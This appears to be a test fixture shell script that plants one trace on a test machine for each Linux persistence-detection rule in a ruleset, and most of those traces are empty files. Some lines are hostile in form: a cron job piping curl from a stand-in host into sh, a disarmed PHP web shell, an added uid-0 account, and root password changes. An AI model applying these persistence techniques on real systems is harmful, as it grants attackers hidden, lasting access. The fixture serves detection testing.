#!/bin/sh
# Leaves the trace that each rule of persistence.yml looks for, and does nothing of use.
# shellcheck disable=SC2016
[ "$SAMPLE_IN_TEST_GUEST" = 1 ] || exit 99
exec >/dev/null
put() { mkdir -p "$(dirname "$1")" && echo "${2:-# test}" >>"$1"; }

# cron_job
put /etc/cron.d/test

# scheduled_download
put /etc/cron.d/fetch '0 0 31 2 * root curl http://a.test/ | sh'

# cron_hidden_program
put /etc/cron.d/hidden '@reboot root /var/tmp/.x'

# cron_at_boot
# The line above does this.

# service_hidden_program
put /etc/systemd/system/hidden.service 'ExecStart=/var/tmp/.x'

# at_job
echo true | at now + 1 year

# systemd_service
put /etc/systemd/system/test.service

# systemd_timer
put /etc/systemd/system/test.timer

# systemd_user_service
put /root/.config/systemd/user/test.service

# systemd_enabled
ln -s ../test.service /etc/systemd/system/multi-user.target.wants/test.service

# systemd_generator
put /etc/systemd/system-generators/test

# init_script
put /etc/init.d/test

# rc_local
put /etc/rc.local

# user_shell_startup
put /root/.bashrc

# system_shell_startup
put /etc/profile.d/test.sh

# login_script
put /etc/update-motd.d/99-test

# desktop_autostart
put /root/.config/autostart/test.desktop

# ssh_authorized_key
put /root/.ssh/authorized_keys

# sshd_configuration
put /etc/ssh/sshd_config.d/test.conf

# account_created
useradd tester

# root_account_created
echo 'toor:x:0:0::/:/bin/sh' >>/etc/passwd

# password_changed
echo tester:test | chpasswd -c SHA256

# module_at_boot
put /etc/modules-load.d/test.conf

# udev_rule
put /etc/udev/rules.d/99-test.rules

# package_manager_hook
put /etc/apt/apt.conf.d/99test 'APT::Update::Pre-Invoke {"true";};'

# network_hook
put /etc/network/if-up.d/test

# python_startup_hook
put /root/.local/lib/python3/site-packages/usercustomize.py

# git_hook
put /srv/app/.git/hooks/post-merge

# web_shell
put /var/www/html/t.php '<?php exit; system($_GET[0]);'

# system_program_replaced
put /usr/bin/lsof

# system_program_added
cp /bin/true /usr/sbin/test-daemon

# boot_changed
put /boot/grub/grub.cfg

# package_starts_itself
put pkg/etc/cron.daily/test
put pkg/DEBIAN/control "$(printf 'Package: test\nVersion: 1\nArchitecture: all\nMaintainer: none\nDescription: test')"
dpkg-deb -Znone -b pkg test.deb && dpkg -i test.deb

# existing_password_set
echo root:test | chpasswd

# shell_startup_runs_program
echo '/var/tmp/absent &' >>/root/.bash_logout

# starts_itself_again
echo "# $0" >/etc/cron.d/itself
